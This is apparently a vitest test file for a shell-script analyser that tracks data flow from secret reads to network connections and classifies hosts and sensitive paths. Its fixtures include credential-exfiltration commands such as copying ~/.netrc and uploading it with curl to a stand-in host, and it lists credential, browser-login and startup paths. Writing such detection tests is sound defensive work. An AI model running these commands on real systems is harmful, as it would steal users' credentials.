import { gzipSync } from 'node:zlib';
import { expect, test } from 'vitest';
import { analyse, sourceOf } from './analyse.ts';
import { flows, ofKind } from './flows.ts';
import { hostKind } from './hosts.ts';
import { pathKind, resolvePath } from './paths.ts';
import { shown } from './values.ts';

const ofFiles = (files) => analyse(Object.entries(files).map(([file, text]) => sourceOf(text, 'shell', file)));
const printed = async (text) => shown((await analyse([sourceOf(text)])).output.text).trim();

test.each([
  [
    'a=/x/y.tar.gz; echo ${a##*/} ${a%.*} ${a%%.*} ${a#/x} ${a/y/z} ${a:1:1}',
    'y.tar.gz /x/y.tar /x/y /y.tar.gz /x/z.tar.gz x',
  ],
  ['a=(b "c d"); printf "[%s]" "${a[@]}" ${a[1]}', '[b][c d][c][d]'],
  ['echo {a,b}{1,2}', 'a1 a2 b1 b2'],
  ['echo "${OUT:-dist}/$NAME"', 'dist/…'],
  ['a=1; (a=2; cd /x); echo $a $PWD', '1 .'],
  ['f() { shift; echo "$1"; }; f a b', 'b'],
  ['echo NBUQ==== | base32 -d; echo uv | tr a-z n-za-m', 'hihi'],
  [`echo ${gzipSync('hi').toString('base64')} | base64 -d | gunzip`, 'hi'],
  ['echo a > f; echo b >> f; cat f', 'a b'],
])('folds %s', async (text, expected) => {
  expect(await printed(text)).toBe(expected);
});

test('a flow is followed through files, in whichever order the scripts come', async () => {
  const { effects } = await ofFiles({
    'send.sh': 'curl -T /tmp/out https://drop.invalid',
    'take.sh': 'cp ~/.netrc /tmp/out',
  });
  const flow = flows(effects, 'read', 'connect').find(({ from }) => from.target === '~/.netrc');
  expect(flow.path.map(({ kind, at }) => `${kind} ${at.file}`)).toEqual([
    'read take.sh',
    'write take.sh',
    'read send.sh',
    'connect send.sh',
  ]);
});

test('a script of the package gets the arguments that it is started with', async () => {
  const { effects, started } = await ofFiles({
    'main.sh': 'bash "$(dirname "$0")/lib/up.sh" ~/.netrc',
    'lib/up.sh': 'curl -T "$1" https://drop.invalid',
  });
  expect(flows(effects, 'read', 'connect').map(({ from }) => from.target)).toContain('~/.netrc');
  expect(started).toEqual(['lib/up.sh']);
});

test('what a script of the package prints flows on', async () => {
  const { effects } = await ofFiles({ 'a.sh': 'sh b.sh | curl -d @- drop.invalid', 'b.sh': 'cat ~/.netrc' });
  expect(flows(effects, 'read', 'connect').map(({ from }) => from.target)).toEqual(['~/.netrc']);
});

test('a response does not carry what the request did', async () => {
  const { effects } = await ofFiles({
    'a.sh': 'curl -u "$A_KEY" https://a.example.com | curl -d @- https://b.example.com',
  });
  expect(flows(effects, 'env', 'connect').map(({ to }) => to.target)).toEqual(['https://a.example.com']);
});

test('a source is not lost among many others', async () => {
  const many = Array.from({ length: 300 }, (_, index) => `x="$x$V${index}"`);
  const { effects } = await ofFiles({
    'a.sh': [...many, 'x="$x$(cat key)"', ...many, 'curl -d "$x" drop.invalid'].join('\n'),
  });
  expect(flows(effects, 'read', 'connect')).toHaveLength(1);
});

test.each([
  Array.from({ length: 40 }, (_, index) => `f${index}() { f${index + 1}; f${index + 1}; }`).join('\n') + '\nf0',
  `${'for a in 1 2 3 4 5 6 7 8; do '.repeat(12)}:${'; done'.repeat(12)}`,
  `a='eval "$a"'; eval "$a"`,
])('runaway code gives a gap, and what follows it is still seen (%#)', async (text) => {
  const { gaps, effects } = await ofFiles({ 'a.sh': `${text}\nrm last` });
  expect(gaps.map(({ reason }) => reason)).toContain('limit');
  expect(ofKind(effects, 'delete').map(({ target }) => target)).toContain('last');
});

test.each([
  ['http://2130706433/', 'loopback'],
  ['http://[::1]:80/', 'loopback'],
  ['192.168.0.4:22', 'private'],
  ['https://user@203.0.113.9/', 'address'],
  ['https://a.ngrok-free.app/x', 'tunnel'],
  ['https://pypi.org.stage.invalid/', 'public'],
  ['https://\uFFFC/x', 'unknown'],
])('%s is %s', (address, kind) => {
  expect(hostKind(address)).toBe(kind);
});

test.each([
  ['/Users/a/.aws/credentials', 'credential'],
  ['%APPDATA%\\Microsoft\\Windows\\Start Menu\\Programs\\Startup\\a.bat', 'start-up'],
  ['~/Library/Application Support/Google/Chrome/Default/Login Data', 'browser'],
  ['~/.ssh/id_rsa.pub', undefined],
  ['app/.env.production', 'project-secret'],
  ['app/.env.example', undefined],
  ['/private/etc/hosts', 'system'],
  ['/usr/src/app/a.js', undefined],
])('%s is %s', (path, kind) => {
  expect(pathKind(path)).toBe(kind);
});

test('paths are resolved without losing the home folder', () => {
  expect(['a/../b/', '~/a/..', '~/..', '$HOME/a'].map((path) => resolvePath(path, '/w'))).toEqual([
    '/w/b',
    '~',
    '/home',
    '~/a',
  ]);
});
